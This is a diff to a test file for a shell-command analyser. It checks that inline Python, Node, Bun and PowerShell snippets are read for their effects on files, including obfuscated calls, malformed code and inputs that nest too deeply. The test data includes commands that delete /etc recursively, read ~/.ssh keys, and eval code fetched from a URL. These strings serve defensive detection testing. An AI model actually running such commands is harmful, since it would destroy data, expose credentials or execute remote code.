@@ -99,17 +99,44 @@ test.each([
   ],
   ['php -r \'eval(file_get_contents("https://x.example"));\'', 'send x.example [fetch]', 'execute php <send'],
   ['awk \'BEGIN { system("cat ~/.ssh/k") }\'', 'read ~/.ssh/k'],
+  ["python3 -c \"import os\ndef run(c, at='/etc'): os.system(c + at)\nrun('rm -r ')\"", 'delete /etc [recursive]'],
+  ["python3 -c \"class A:\n  def go(self):\n    yield\n    open('/etc/a', mode='w')\"", 'write /etc/a'],
+  [
+    "python3 -c \"from shutil import *; [rmtree(p) for p in ('/a', '/b')]\"",
+    'delete /a [recursive]',
+    'delete /b [recursive]',
+  ],
+  ["python3 -c \"import os; getattr(os, 'sys' 'tem')(' '.join(['rm', '/a']))\"", 'delete /a'],
+  ['python3 -c "import os; n = $(wc -l); os.remove(f\'/a/{n}\')"', 'delete /a/${__output__} [unresolved]'],
+  ["node -e \"const run = (c) => require('child_process').execSync(c); run('rm /a')\"", 'delete /a'],
+  ["node -e \"try { var f = require('fs') } catch {} let p; p = '/a'; p += '/b'; f.unlinkSync(p)\"", 'delete /a/b'],
+  ["node -e \"module.exports = class { go() { fs.unlinkSync(x ? '/a' : '/b') } }\"", 'delete /a', 'delete /b'],
+  ["tsx -e \"import { rmSync as r } from 'node:fs'; const p: string = '/a' as string; r(p)\"", 'delete /a [recursive]'],
+  ["bun -e \"await Bun.write('/etc/a', 'x')\"", 'write /etc/a'],
 ])('%j', (command, ...effects) => {
   const found = shell(command);
   expect(outline(found)).toEqual(effects);
   expect(found.unreadable).toEqual([]);
 });
 
+test.each([
+  ['Python', 'python3 -c "import shutil; shutil.rmtree(\'/a\')\nif ("'],
+  ['JavaScript', "node -e \"require('fs').rmSync('/a'); if (\""],
+  ['PowerShell', 'pwsh -c "Remove-Item -Recurse /a; if ("'],
+])('invalid %s is read as far as it goes, and is not clean', (language, command) => {
+  const found = shell(command);
+  expect(outline(found)).toEqual(['delete /a [recursive]']);
+  expect(found.unreadable).toEqual([{ reason: 'malformed', detail: `the code is not valid ${language}` }]);
+});
+
 test('code that nests or doubles without end is refused', () => {
-  expect(shell(`node -e '${'('.repeat(500)}'`).unreadable).toEqual([
+  expect(shell(`python -c '${'f('.repeat(600)}${')'.repeat(600)}'`).unreadable).toEqual([
     { reason: 'past_limit', detail: expect.stringContaining('levels of nesting') },
   ]);
-  expect(shell(`node -e 'a="xx";${'a=a+a;'.repeat(60)}'`).unreadable).toEqual([
+  expect(shell(`node -e '${'['.repeat(50_000)}${']'.repeat(50_000)}'`).unreadable).toEqual([
+    { reason: 'past_limit', detail: expect.stringContaining('too complex') },
+  ]);
+  expect(shell(`python -c 'a="xx";${'a=a+a;'.repeat(60)}'`).unreadable).toEqual([
     { reason: 'past_limit', detail: expect.stringContaining('once expanded') },
   ]);
 });
